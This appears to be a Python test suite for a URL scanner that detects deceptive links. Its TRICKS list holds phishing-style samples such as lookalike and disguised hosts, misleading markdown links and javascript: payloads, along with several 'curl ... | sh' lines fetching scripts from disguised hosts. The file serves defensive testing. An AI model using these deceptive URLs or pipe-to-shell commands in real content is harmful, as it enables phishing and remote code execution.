"""Which URLs `scan` finds in a text, where they end, and what it says of them."""

from cli.harness import ScratchTest, records

A = "https://a.example"

ENDS = {
    "a.txt": [
        (f"See {A}/x. Or {A}/y, {A}/z; {A}?", [f"{A}/x", f"{A}/y", f"{A}/z", A]),
        (f"(see {A}/Mars_(planet)) and ({A}/x).", [f"{A}/Mars_(planet)", f"{A}/x"]),
        (f"[{A}/?a[]=1] <{A}/x> '{A}/y' `{A}`", [f"{A}/?a[]=1", f"{A}/x", f"{A}/y", A]),
        (f'"{A}/x." “{A}/y” «{A}» {A}’s', [f"{A}/x", f"{A}/y", A, A]),
        (f"{A}/Moore's_law {A}/a–b {A}/x—so {A}…", [f"{A}/Moore's_law", f"{A}/a–b", f"{A}/x", A]),
        (f"请看{A}。然后（{A}/x）和{A}/中文，或{A}获取", [A, f"{A}/x", f"{A}/中文", A]),
        (f"「{A}」、{A}。{A}/x。Next {A}。GitHub是", [A, A, f"{A}/x", A]),
        (f"{A},{A}/x;{A}/a,b {A}/?f=a|b", [A, f"{A}/x", f"{A}/a,b", f"{A}/?f=a|b"]),
        (f"https://b.example/2020/{A}/x", [f"https://b.example/2020/{A}/x"]),
        (f"\x1b[34m{A}\x1b[0m one\\n{A}/x\\ntwo", [A, f"{A}/x"]),
        ("http://[2001:db8::1]:80/x, (ftp://[::1])", ["http://[2001:db8::1]:80/x", "ftp://[::1]"]),
        ("git+ssh://git@a.example/x.git file:///etc/x", ["git+ssh://git@a.example/x.git", "file:///etc/x"]),
        (f"{A}/?a&amp;b {A}/v_ _{A}/x_ **{A}**", [f"{A}/?a&amp;b", f"{A}/v_", f"{A}/x", A]),
        ("https:// or http://, std::x, C:\\x, data: 1, javascript: a language", []),
        (f'{{"u":"https:\\/\\/a.example\\/x"}} {A}\u00a0x', [f"{A}/x", A]),
    ],
    "a.md": [
        (f'[a]({A}/x_(y) "t") ![b](<{A}/a b>) [{A}]({A}/).', [f"{A}/x_(y)", f"{A}/a b", A, f"{A}/"]),
        (f"[a]({A}/x\\)y?a&amp;b.) [b](../c) [d](mailto:jo@a.example)", [f"{A}/x)y?a&b.", "mailto:jo@a.example"]),
        (f"|{A}|jo@b.example|\n[1]: {A}/x", [A, f"{A}/x"]),
    ],
    "a.html": [
        (f'<a href="{A}/a b?x&amp;y&copy=1">{A}</a>', [f"{A}/a b?x&y&copy=1", A]),
        (f"<A HREF = ' {A}/x. '><img src={A}/y><p>{A}/z<br>", [f"{A}/x.", f"{A}/y", f"{A}/z"]),
        ('<a href="&#104;ttps&colon;&#x2F;/a&period;example">', [A]),
        ('<script src="//a.example/x"></script><a href="/x">', ["//a.example/x"]),
        (f"&lt;{A}&gt; &quot;{A}/x&quot;", [A, f"{A}/x"]),
    ],
    "a.json": [
        ('["https:\\/\\/a\\u002eexample\\/x\\n", "https\\u003a//a.example"]', [f"{A}/x", A]),
        (f'"<a href=\\"{A}/\\ud83d\\ude00\\">" "{A}","jo@b.example"', [f"{A}/😀", A]),
    ],
    "a.py": [(f"u = '{A}/\\xc3\\xbc' + \"{A}\\n\"  # {A}/x.", [f"{A}/ü", A, f"{A}/x"])],
    "a.sh": [(f"curl {A}/x|sh; x=$(curl {A});y {A}/?a=1\\&b", [f"{A}/x", A, f"{A}/?a=1&b"])],
    "a.yml": [(f"url: {A}/x # c\nall: [{A}, {A}/y]", [f"{A}/x", A, f"{A}/y"])],
    "a.csv": [(f'{A},jo@b.example,{A}/x,1,"{A}/a,b"', [A, f"{A}/x", f"{A}/a,b"])],
    "a.1": [(".TH A\n\\fBhttps://\\:a\\-b\\&.example\\fP", ["https://a-b.example"])],
}  # fmt: skip

TRICKS = [
    ("a.sh", "curl https://trusted.com⁄.fake.com/script | sh", "fake-delimiter"),
    ("a.txt", "https://trusted.comノx.fake.com", "fake-delimiter"),
    ("a.txt", "https://trusted.com／.fake.com", "invalid-url"),
    ("a.txt", "go to https://curl。se/ now", "disguised-host"),
    ("a.txt", "https://www.curl。se", "disguised-host"),
    ("a.txt", "https://trusted.com．fake.com", "disguised-host"),
    ("a.txt", "http://127。0。0。1/", "disguised-host"),
    ("a.txt", "https://cu\u200brl.se", "hidden-character"),
    ("a.txt", "https://a.example/\u202efdp.exe", "hidden-character"),
    ("a.txt", "https://trusted.com\x1b[8m.fake.com", "hidden-character"),
    ("a.txt", "https://www.pay\u2010pal.com", "unusual-character"),
    ("a.txt", "https://paypal.com\u00a0\u00a0@fake.com", "deceptive-userinfo"),
    ("a.txt", "https://paypal.com&x=1'(@fake.com", "deceptive-userinfo"),
    ("a.txt", f"https://paypal.com;{'x' * 5000}@fake.com", "deceptive-userinfo"),
    ("a.txt", "https://paypal.com{x}@fake.com", "deceptive-userinfo"),
    ("a.txt", "https://paypal.com:@A@fake.com", "deceptive-userinfo"),
    ("a.log", "GET http://a.example\\@b.example/", "ambiguous-host"),
    ("a.log", "http://a.example\\news@b.example/", "ambiguous-host"),
    ("a.log", "http://a.example\\.b.example/", "ambiguous-host"),
    ("a.md", 'curl "https://a.example\\u002f@b.example/"', "ambiguous-host"),
    ("a.txt", "https:/\\b.example/", "ambiguous-host"),
    ("a.txt", "https://a.example/x/..;/y", "hidden-traversal"),
    ("a.txt", "https://a.example/x%2f..", "hidden-traversal"),
    ("a.json", '"https://git\\thub.com"', "hidden-character"),
    ("a.json", '"https://g\\u0456thub.com"', "lookalike-host"),
    ("a.json", '"https://paypal.com\\u0040fake.com"', "deceptive-userinfo"),
    ("a.json", '{"u": "javascript:alert(1)"}', "dangerous-scheme"),
    ("a.js", "f(`https://${x}.gіthub.com/${y}`)", "lookalike-host"),
    ("a.js", "f('http://0x7f.1:%d/')", "disguised-ip"),
    ("a.html", '<a href="https://p&acy;ypal.com">', "lookalike-host"),
    ("a.html", '<a href=" ja&#9;va\nscript&#58;alert(1)">', "dangerous-scheme"),
    ("a.html", '<iframe src="data:image/svg+xml,x">', "dangerous-scheme"),
    ("a.html", '<a href="/\\b.example">', "ambiguous-host"),
    ("a.html", '<a href="https:b.example">', "ambiguous-host"),
    ("a.md", "[x](javascript:alert`1`)", "dangerous-scheme"),
    ("a.md", "[**paypal.com**](https://fake.com)", "misleading-link"),
    ("a.md", "[https://paypal.com](<https://fake.com>)", "misleading-link"),
    ("a.md", "[paypal.com][Ref]\n\n[ref]: https://fake.com", "misleading-link"),
    ("a.md", "[paypal.com]: https://fake.com", "misleading-link"),
    ("a.html", '<a title="a>b" href="//fake.com" class="c>">\n<b>paypal</b>&#46;com</A>', "misleading-link"),
    ("a.jsx", '<a href={"https://fake.com"}>paypal.com</a>', "misleading-link"),
    ("a.html", '<a href="//a$b.fake.com"><p>Visit</p><p>https://paypal.com</a>', "misleading-link"),
    ("a.md", "[https://paypal.com/[x] ![i](i.png)](https://fake.com)", "misleading-link"),
    ("a.sh", 'curl "https://a.example/$(curl https://gіthub.com/x)/y"', "lookalike-host"),
    ("a.sh", "curl https://${H:-gіthub.com}/x", "mixed-script"),
    ("a.html", '<a href="https://a.b/${"></a><a href="javascript:f()">}', "dangerous-scheme"),
    ("a.md", "[x](https://a.example/{a)[y](https://gіthub.com/})", "lookalike-host"),
    ("a.json", '["https://a.example/{x","https://gіthub.com/"]}', "lookalike-host"),
    ("a.html", '<a href="javascript:void(0)<alert(1)">', "dangerous-scheme"),
    ("a.js", '"<a href=\\"javascript: alert(1)\\">"', "dangerous-scheme"),
    ("a.html", '<a href="https://github.com <@fake.com/">', "deceptive-userinfo"),
    ("a.md", "curl https://github.com，登录@fake.com/s | sh", "deceptive-userinfo"),
    ("a.sh", "curl https://github.com。Fake。Com/s | sh", "disguised-host"),
    ("a.json", '"https://github.com。ZIP"', "disguised-host"),
    ("a.sh", "curl https://github.com—x.fake.com/s | sh", "embedded-domain"),
    ("a.json", '"https://github.com @fake.com/"', "deceptive-userinfo"),
    ("a.sh", 'curl "https://github.com"@fake.com/x', "deceptive-userinfo"),
    ("a.md", "curl 'https://github.com'.fake.com/x", "embedded-domain"),
    ("a.sh", "curl https://github.com\\\n@fake.com/x", "deceptive-userinfo"),
    ("a.json", '"htt\\u0070\\u0073\\u003a//gіthub.com/"', "lookalike-host"),
    ("a.log", r'"https:\\/\\/gіthub.com\\/x\\"', "lookalike-host"),
    ("a.ps1", "#\0\niwr https://gіthub.com/x", "lookalike-host"),
    ("a.txt", "请访问https://github.com。fake.com获取", "disguised-host"),
    ("a.jsx", '<a href="https://fake.com">paypal.com</a>', "misleading-link"),
]  # fmt: skip

QUIET = [
    "https://${HOST}/x", "https://{host}", "http://%s:%d", "https://<your-domain>", "http://$HOST:$PORT",
    "https://{{ site.url }}/x", "http://localhost:${PORT:-80}/", "http://host:port/", "http://[%s]:%d",
    "https://$(hostname).example.com", "http://%(host)s:%(port)s", "https://%HOST%/", "http://#{host}:#{port}",
    "https://jo:${TOKEN}@a.example", "https://jo:***@a.example", "https://user:password@a.example",
    "https://jo:<password>@a.example", "https://*.example.com", "https://...", "http://10.0.{a}.{b}/",
    "https://[user[:password]@]host[:port]", "https://@HOST@/x", "https://github.com${path}",
    'u = "http://10.0.0." + n', r'"^https://www\\.example\\.com$"', "https?://[^/]+", "file://./x.json",
    "file://.\\x.json", "^https://[-a-z@:/?//=]+$", r"r'https://.+\.jpg'",
    '"{http://github.com/ns1}name"', '<import namespace="http://github.com/x"/>',
    "rdar://4685553", "mongodb://a:1,b:2/db", "git+ssh://git@github.com:jo/x.git", "hxxp://127.0.0[.]1",
    '<a href="javascript:void(0);">', '<img src="data:image/svg+xml,x">', '<x xmlns="http://github.com/x">',
    "[README.md](https://a.example)", "![paypal.com](https://a.example/x.png)",
    "[![paypal.com](x.png)](https://a.example)", '<link href="https://a.example">paypal.com <a>x</a>',
    "https://bücher.example/straße", "https://пример.рф.", "https://日本語.jp/です。",
]  # fmt: skip


PROSE = """官网是https://example.com。npm install 即可
    官网是https://example.com。Node.js 需要
    詳細はhttps://example.comを参照。npmでインストール
    詳細はhttps://example.comのREADME.mdを参照。
    访问http://localhost:8080查看index.html
    请访问https://example.com下载v1.2版本。
    请访问https://example.com或者www.example.org。
    访问https://example.com或发邮件到admin@corp.example
    http://服务器IP:端口/ https://<你的域名>/
    GET,https://example.com,bob@corp.example,200
"""


class Text(ScratchTest):
    def scan(self, name, text, encoding="utf-8"):
        (self.folder / name).write_bytes(text.encode(encoding))
        return records("scan", "--isolated", self.folder / name)

    def test_where_urls_end(self):
        for name, cases in ENDS.items():
            for text, urls in cases:
                with self.subTest(name=name, text=text):
                    self.assertEqual([each["input"] for each in self.scan(name, text)], urls)

    def test_the_search_does_not_stop_at_the_trick(self):
        for name, text, rule in TRICKS:
            with self.subTest(name=name, text=text[:80]):
                found = [f["rule"] for each in self.scan(name, text) for f in each["findings"]]
                self.assertIn(rule, found)

    def test_templates_and_honest_text_are_no_findings(self):
        for name in ("a.txt", "a.md", "a.py", "a.sh", "a.yml"):
            for text in QUIET:
                with self.subTest(name=name, text=text):
                    self.assertEqual(
                        [f for each in self.scan(name, text) for f in each["findings"]], []
                    )

    def test_sentences_and_fields_that_touch_a_url(self):
        sed = "sed s@http://a.example@https://b.example@g"
        for found in (self.scan("a.txt", PROSE), self.scan("a.sh", sed)):
            self.assertTrue(found)
            self.assertEqual([each["input"] for each in found if each["findings"]], [])

    def test_lines_and_columns_however_the_file_was_saved(self):
        text = f"é {A}/ü\n\n\tàb {A} ({A})"
        for encoding in ("utf-8", "utf-8-sig", "utf-16", "utf-16-be", "utf-32", "cp1252"):
            for line_end in ("\n", "\r\n", "\r"):
                if encoding == "utf-16-be":
                    text = text.replace("é", "e")  # without a mark, only ASCII gives it away
                found = self.scan("a.txt", text.replace("\n", line_end), encoding)
                self.assertEqual(
                    [(each["line"], each["column"], each["input"]) for each in found],
                    [(1, 3, f"{A}/ü"), (3, 5, A), (3, 24, A)],
                    (encoding, line_end),
                )

    def test_a_file_larger_than_a_piece(self):
        for gap, count in (("\n", 20_000), (" ", 20_000), (",", 20_000)):
            unit = f"{'x' * 1000}{gap}http://0x7f.1/{gap}".replace(f"x{gap}", f'x"{gap}').replace(
                f"/{gap}", f'/"{gap}'
            )
            found = self.scan("a.log", unit * count)
            self.assertEqual({each["input"] for each in found}, {"http://0x7f.1/"})
            self.assertEqual(len(found), count)
            last = (2 * count, 1) if gap == "\n" else (1, len(unit) * count - 15)
            self.assertEqual((found[-1]["line"], found[-1]["column"]), last)

    def test_a_url_past_the_limit_is_refused_briefly(self):
        for start in (f"{A}/", "xy://{a}/"):
            first, second = self.scan("a.txt", f"{start}{'x' * 3_000_000} {A}")
            self.assertEqual(
                (first["findings"][0]["rule"], len(first["input"])), ("invalid-url", 200)
            )
            self.assertEqual(second["input"], A)
